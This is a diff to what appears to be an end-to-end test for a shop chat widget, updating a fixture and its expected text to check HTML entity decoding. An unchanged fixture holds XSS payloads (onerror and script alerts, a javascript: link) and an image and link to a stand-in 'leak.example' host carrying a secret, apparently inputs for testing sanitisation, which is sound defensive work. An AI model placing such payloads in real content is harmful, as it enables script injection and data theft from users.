@@ -18,7 +18,7 @@ PRICES = """ ways** to send it:
 | Express | 1 day | €12.00 |
 
 1. Print the [label](https://shop.example/label).
-2. Write `RMA-4711` on the box &amp; seal it."""
+2. Write `RMA-4711` on the box &amp; seal it: &euro;0 &rarr; &notes; &semi;"""
 UNSAFE = """<img src=x onerror="alert(1)"><script>alert(2)</script>
 
 [click](javascript:alert(3)) ![chart](https://leak.example/?secret) <a href="https://leak.example">raw</a>
@@ -51,7 +51,7 @@ async def test_one_line_gives_a_whole_chat(installed, spawn, shop, widget, model
     await widget.button("Open chat, which has a new reply").click()
     await expect(widget.log.locator("strong")).to_have_text("two ways")
     await expect(page.get_by_role("row", name="Standard 3~5 or 6~7 days €4.90")).to_be_visible()
-    await widget.shows("Write RMA-4711 on the box & seal it.")
+    await widget.shows("Write RMA-4711 on the box & seal it: €0 → &notes; ;")
     await widget.audit("bubble")
 
     await widget.button("Not helpful").click()
